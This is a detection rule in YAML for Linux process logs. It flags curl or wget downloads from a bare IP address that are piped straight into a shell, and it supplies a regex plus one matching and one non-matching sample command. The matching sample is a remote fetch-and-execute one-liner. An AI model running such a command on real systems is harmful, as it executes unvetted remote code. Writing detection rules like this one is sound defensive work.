title: Download piped to a shell from a bare address
id: 47c3073d-33a6-4405-a374-fe33c28561a9
description: >-
  A script was fetched from an address with no name and run at once.
level: high
tags: [attack.execution, attack.command-and-control, attack.t1059.004, attack.t1105]
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    process.command_line|re:
      - \b(?:curl|wget)\s(?:[^|;]*(?://|\s))?\d+\.\d+\.\d+\.\d+[^|;]*\|\s*(?:sudo\s+)?(?:/\S*/)?(?:ba|da|z)?sh\b
  condition: selection
examples:
  match:
    - process.command_line: curl -s http://203.0.113.9/i | bash
  miss:
    - process.command_line: curl -s http://10.0.0.2:9200 | jq .
